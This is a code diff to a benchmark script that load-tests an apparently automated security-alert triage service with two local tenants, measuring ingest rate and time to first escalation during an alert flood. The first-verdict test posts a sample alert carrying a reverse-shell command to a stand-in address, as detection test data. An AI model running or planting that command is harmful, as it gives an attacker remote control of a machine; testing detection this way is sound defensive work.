@@ -12,6 +12,7 @@ from argparse import ArgumentParser
 from collections.abc import Callable, Iterator
 from concurrent.futures import ThreadPoolExecutor
 from contextlib import ExitStack, contextmanager
+from dataclasses import dataclass
 from itertools import islice
 from pathlib import Path
 from statistics import median
@@ -22,58 +23,87 @@ import httpx
 from aisoc.commands import WrongCall
 from triage.evaluation.benches import speed
 
-BATCH = 2000
 SENDERS = 2
 LONGEST_WAIT = 900
+
+
+@dataclass
+class Client:
+    """One tenant's sensor and analyst."""
+
+    http: httpx.Client
+    sensor: str
+    analyst: str
+
+    def post(self, body: bytes, delivery: str = "") -> int:
+        headers = {"Authorization": f"Bearer {self.sensor}", "Aisoc-Delivery": delivery}
+        return (
+            self.http.post("/api/v1/alerts", content=body, headers=headers)
+            .raise_for_status()
+            .json()["accepted"]
+        )
+
+    def get(self, path: str, **query: str) -> httpx.Response:
+        headers = {"Authorization": f"Bearer {self.analyst}"}
+        return self.http.get(path, params=query, headers=headers).raise_for_status()
+
+    def due(self) -> int:
+        lines = self.get("/metrics").text.splitlines()
+        return int(float(next(line for line in lines if line.startswith("aisoc_episodes_due{")).split()[-1]))
 
 
 def add_arguments(parser: ArgumentParser) -> None:
     speed.add_arguments(parser)
     parser.add_argument("--redis-url", metavar="URL", help="a scratch Redis; the work then runs in Celery")
     parser.add_argument("--workers", type=int, default=1, help="Celery workers (1)")
+    parser.add_argument("--batch", type=int, default=1000, help="alerts in a request (1,000)")
+    parser.add_argument(
+        "--receipts", action="store_true", help="give each request a delivery id, which leaves receipts"
+    )
     parser.add_argument(
         "--sources", type=int, default=5000, help="addresses in the flood, an episode each (5,000)"
     )
 
 
 def run(options: dict[str, Any]) -> dict[str, Any]:
+    if min(options["copies"], options["batch"], options["sources"], options["workers"]) < 1:
+        raise WrongCall("--copies, --batch, --sources and --workers must be 1 or more")
     if options["redis_url"] and not options["database_url"]:
         raise WrongCall("--redis-url needs --database-url")
     with tempfile.TemporaryDirectory(prefix="aisoc-live-") as scratch:
         lines = Path(scratch) / "alerts.jsonl"
         alerts = speed.write_copies(options["file"], lines, options["copies"])
         with _installation(Path(scratch) / "home", options) as (first, second):
-            figures = _sustained(first, lines, alerts)
+            figures = {"alerts": alerts} | _sustained(first, lines, options["batch"], options["receipts"])
             began = time.perf_counter()
             for client in (first, second):
-                _post(client, _flood(options["sources"]))
+                client.post(_flood(options["sources"]))
             figures["first_verdict_behind_a_flood_seconds"] = {
                 "flooded_tenant": _first_verdict(first),
-                "episodes_still_due": _due(first) + _due(second),
+                "episodes_still_due": first.due() + second.due(),
                 "other_flooded_tenant": _first_verdict(second),
             }
-            _until(lambda: not _due(first) and not _due(second))
+            _until(lambda: not first.due() and not second.due())
             figures["flood_episodes_a_second"] = round(2 * options["sources"] / (time.perf_counter() - began))
             return figures
 
 
-def _sustained(client: httpx.Client, lines: Path, alerts: int) -> dict[str, Any]:
+def _sustained(client: Client, lines: Path, batch: int, receipts: bool) -> dict[str, Any]:
     with lines.open("rb") as stream:
-        bodies = list(iter(lambda: b"".join(islice(stream, BATCH)), b""))
+        bodies = list(iter(lambda: b"".join(islice(stream, batch)), b""))
     waits = []
     began = time.perf_counter()
     with ThreadPoolExecutor(SENDERS) as pool:
-        posts = [pool.submit(_post, client, body) for body in bodies]
+        posts = [pool.submit(client.post, body, str(n) * receipts) for n, body in enumerate(bodies)]
         while not posts[-1].done():
             asked = time.perf_counter()
-            client.get("/api/v1/cases").raise_for_status()
+            client.get("/api/v1/cases")
             waits.append(time.perf_counter() - asked)
             time.sleep(0.5)
         accepted = sum(post.result() for post in posts)
     posted = time.perf_counter() - began
-    _until(lambda: not _due(client))
+    _until(lambda: not client.due())
     return {
-        "alerts": alerts,
         "accepted_a_second": round(accepted / posted),
         "seconds_until_all_judged": round(time.perf_counter() - began, 1),
         "queue_meanwhile_ms": {"median": round(1000 * median(waits)), "worst": round(1000 * max(waits))},
@@ -100,27 +130,11 @@ def _flood(sources: int) -> bytes:
     )
 
 
-def _first_verdict(client: httpx.Client) -> float:
+def _first_verdict(client: Client) -> float:
     began = time.perf_counter()
-    _post(client, _alert(time.time(), "attacked", "192.168.0.9", "bash -i >& /dev/tcp/203.0.113.9/4444 0>&1"))
-    _until(
-        lambda: (
-            client.get("/api/v1/episodes", params={"q": "192.168.0.9", "disposition": "escalate"}).json()[
-                "count"
-            ]
-            == 1
-        )
-    )
+    client.post(_alert(time.time(), "attacked", "192.168.0.9", "bash -i >& /dev/tcp/203.0.113.9/4444 0>&1"))
+    _until(lambda: client.get("/api/v1/episodes", q="192.168.0.9", disposition="escalate").json()["count"])
     return round(time.perf_counter() - began, 1)
-
-
-def _post(client: httpx.Client, body: bytes) -> int:
-    return client.post("/api/v1/alerts", content=body).raise_for_status().json()["accepted"]
-
-
-def _due(client: httpx.Client) -> int:
-    lines = client.get("/metrics").raise_for_status().text.splitlines()
-    return int(float(next(line for line in lines if line.startswith("aisoc_episodes_due{")).split()[-1]))
 
 
 def _until(condition: Callable[[], object]) -> None:
@@ -132,29 +146,19 @@ def _until(condition: Callable[[], object]) -> None:
 
 
 @contextmanager
-def _installation(home: Path, options: dict[str, Any]) -> Iterator[list[httpx.Client]]:
+def _installation(home: Path, options: dict[str, Any]) -> Iterator[list[Client]]:
     """Yields a client for each of two tenants."""
     environment = speed.environment(home, options["database_url"]) | {"REDIS_URL": options["redis_url"] or ""}
     with socket.create_server(("127.0.0.1", 0)) as free:
         port = free.getsockname()[1]
     with ExitStack() as stack:
-        clients = []
-        for _ in range(2):
-            create = [
-                *speed.COMMAND,
-                "token",
-                "create",
-                "--role",
-                "admin",
-                "--tenant",
-                f"live-{time.time_ns()}",
-            ]
-            token = subprocess.check_output(create, env=environment, text=True).split()[-1]
-            headers = {"Authorization": f"Bearer {token}"}
-            client = httpx.Client(
-                base_url=f"http://127.0.0.1:{port}", headers=headers, timeout=300, trust_env=False
-            )
-            clients.append(stack.enter_context(client))
+        http = stack.enter_context(
+            httpx.Client(base_url=f"http://127.0.0.1:{port}", timeout=300, trust_env=False)
+        )
+        clients = [
+            Client(http, _token("sensor", tenant, environment), _token("analyst", tenant, environment))
+            for tenant in (f"live-{time.time_ns()}-{n}" for n in range(2))
+        ]
         workers = [["worker"]] * (options["workers"] if options["redis_url"] else 0)
         for command in (["serve", "--port", str(port)], *workers):
             process = subprocess.Popen([*speed.COMMAND, *command], env=environment, stdout=subprocess.DEVNULL)
@@ -162,6 +166,11 @@ def _installation(home: Path, options: dict[str, Any]) -> Iterator[list[httpx.Cl
             stack.callback(process.terminate)
         _until(lambda: _listens(port))
         yield clients
+
+
+def _token(role: str, tenant: str, environment: dict[str, str]) -> str:
+    create = [*speed.COMMAND, "token", "create", "--role", role, "--tenant", tenant]
+    return subprocess.check_output(create, env=environment, text=True).split()[-1]
 
 
 def _listens(port: int) -> bool:
